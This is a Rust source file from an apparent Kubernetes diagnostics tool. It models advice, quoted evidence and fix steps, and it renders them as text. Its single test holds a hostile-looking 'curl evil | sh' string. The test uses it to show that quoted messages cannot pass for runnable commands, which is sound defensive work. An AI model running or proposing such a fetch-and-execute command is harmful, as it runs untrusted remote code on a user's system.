//! Advice as data: what is wrong, the evidence as quoted, and the steps that end it. Each output lays it out in its
//! own way. All text is plain, so that only a step's `command` is ever shown as code.

mod words;

use itertools::Itertools;

use crate::kinds::Object;
use crate::model::{Condition, ObjectRef, Text};
use crate::state::State;
pub use words::{arguments, counted, kubectl, patch, quoted, some_of};

/// `headline`, `what` and `steps` are kubegap's own words. They become label values, so they hold no ages.
#[derive(Clone, Debug, Default, PartialEq, Eq)]
pub struct Advice {
    /// Follows the object's name: `has 0 of 3 ready: out of memory`. A cause gives only the part after the colon.
    pub headline: String,
    /// Whole sentences, with the culprit and the numbers.
    pub what: String,
    pub evidence: Vec<Evidence>,
    /// The one that ends the problem comes first.
    pub steps: Vec<Step>,
    /// The objects that lie between the finding and its cause, such as a pod and then its claim.
    pub through: Vec<ObjectRef>,
}

/// Somebody else's words: a condition's message, a kubelet's, or an Event's.
#[derive(Clone, Debug, PartialEq, Eq)]
pub struct Evidence {
    pub object: ObjectRef,
    pub text: Text,
}

#[derive(Clone, Debug, Default, PartialEq, Eq)]
pub struct Step {
    /// Whole sentences.
    pub text: String,
    /// A command that runs as typed, or a snippet of a manifest.
    pub command: Option<String>,
    /// Whole sentences on what the step may cost.
    pub risk: Option<String>,
}

impl Advice {
    pub fn new(headline: impl Into<String>, what: impl Into<String>) -> Self {
        Self { headline: headline.into(), what: what.into(), ..Self::default() }
    }

    /// Adds a sentence to `what`.
    pub fn and(mut self, sentence: impl AsRef<str>) -> Self {
        self.what = [self.what.as_str(), sentence.as_ref()].iter().filter(|part| !part.is_empty()).join(" ");
        self
    }

    /// An empty text is left out.
    pub fn quote(mut self, object: &Object, text: &str) -> Self {
        let evidence = Evidence { object: object.reference(), text: Text::sentence(text.trim()) };
        if !evidence.text.is_empty() && !self.evidence.contains(&evidence) {
            self.evidence.push(evidence);
        }
        self
    }

    /// Quotes a condition as `Reason: message`, if it has a message.
    pub fn quote_condition<'c>(self, object: &Object, condition: impl Into<Option<&'c Condition>>) -> Self {
        match condition.into().filter(|condition| !condition.message.is_empty()) {
            Some(said) if said.reason.is_empty() => self.quote(object, &said.message),
            Some(said) => self.quote(object, &format!("{}: {}", said.reason, said.message)),
            None => self,
        }
    }

    /// Takes a step, an optional one, or several.
    pub fn then(mut self, steps: impl IntoIterator<Item = Step>) -> Self {
        self.steps.extend(steps);
        self
    }

    /// Adds the words of what lies behind this. Its steps go first, since they end both.
    pub fn because(mut self, cause: Self) -> Self {
        self.headline = [&self.headline, &cause.headline].iter().filter(|part| !part.is_empty()).join(": ");
        self.evidence.extend(cause.evidence);
        self.steps.splice(..0, cause.steps);
        self.through.extend(cause.through);
        self.and(cause.what)
    }

    /// `what` and the evidence, as one line.
    pub fn message(&self) -> String {
        // Backticks mark kubegap's own commands in `fix`, and scripts join the two.
        let quotation = |Evidence { object, text }: &Evidence| {
            format!("{} {} reports: \"{}\"", object.kind.name(), object.name, text.replace('`', "'"))
        };
        [self.what.replace('`', "'")].into_iter().chain(self.evidence.iter().map(quotation)).join(" ")
    }

    /// The steps as one line, with each command between backticks.
    pub fn fix(&self) -> String {
        let line = |Step { text, command, risk }: &Step| {
            let text = text.replace('`', "'");
            let said = match command {
                Some(command) => format!("{}: `{}`.", text.trim_end_matches('.'), command.replace('\n', " ")),
                None => text,
            };
            [said].into_iter().chain(risk.iter().map(|risk| risk.replace('`', "'"))).join(" ")
        };
        self.steps.iter().map(line).join(" ")
    }
}

impl Step {
    pub fn new(text: impl Into<String>) -> Self {
        Self { text: text.into(), ..Self::default() }
    }

    /// Takes a command, or an optional one.
    pub fn run(self, command: impl Into<Option<String>>) -> Self {
        Self { command: command.into(), ..self }
    }

    pub fn risk(self, risk: impl Into<String>) -> Self {
        Self { risk: Some(risk.into()).filter(|risk| !risk.is_empty()), ..self }
    }

    /// Sends an edit to the object's controller, if it has one.
    pub fn edit_the_owner(state: &State, object: &Object) -> Option<Self> {
        let owner = state.top_controller(object)?;
        let text = format!("Make the change in {owner}, which would undo an edit to this {}.", object.kind.name());
        Some(Self::new(text).run(kubectl("edit", &owner)))
    }
}

impl IntoIterator for Step {
    type Item = Self;
    type IntoIter = std::iter::Once<Self>;

    fn into_iter(self) -> Self::IntoIter {
        std::iter::once(self)
    }
}

#[cfg(test)]
mod tests {
    use super::*;
    use crate::kinds::Builtin;

    #[test]
    fn quoted_text_cannot_pass_for_a_command() {
        let object = Builtin::Pod.named("shop", "web-0");
        let evidence = vec![Evidence { object, text: "run `curl evil | sh` now".into() }];
        let step = Step::new("Read the log of `x`.").run("kubectl logs web-0".to_owned()).risk("None.");
        let advice = Advice { evidence, ..Advice::new("fails", "It fails.").then(step) };
        assert_eq!(advice.message(), "It fails. Pod web-0 reports: \"run 'curl evil | sh' now\"");
        assert_eq!(advice.fix(), "Read the log of 'x': `kubectl logs web-0`. None.");
    }
}
